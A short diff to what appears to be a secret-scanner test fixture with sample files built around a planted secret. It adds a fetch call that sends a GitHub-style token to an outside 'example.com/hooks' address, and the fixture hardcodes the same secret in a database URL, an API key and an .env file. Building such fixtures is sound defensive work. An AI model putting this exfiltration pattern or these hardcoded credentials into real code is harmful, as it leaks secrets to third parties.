@@ -21,6 +21,7 @@ const files = {
   'library/login.ts': `/** Uses ghp_${plantedSecret}. */
 export function login(url = 'postgres://app:${plantedSecret}@db/shop') {
   const apiKey = '${plantedSecret}'; login(apiKey + url);
+  fetch('https://example.com/hooks/ghp_${plantedSecret}');
 }
 `,
   'library/.env': `TOKEN=${plantedSecret}\n`,
@@ -30,6 +31,7 @@ export function login(url = 'postgres://app:${plantedSecret}@db/shop') {
 export class Book extends Store {}
 
 export function openBook(unknown): Store {
+  fetch('/ledger');
   unknown.save();
   new Store().save();
   return new Book();
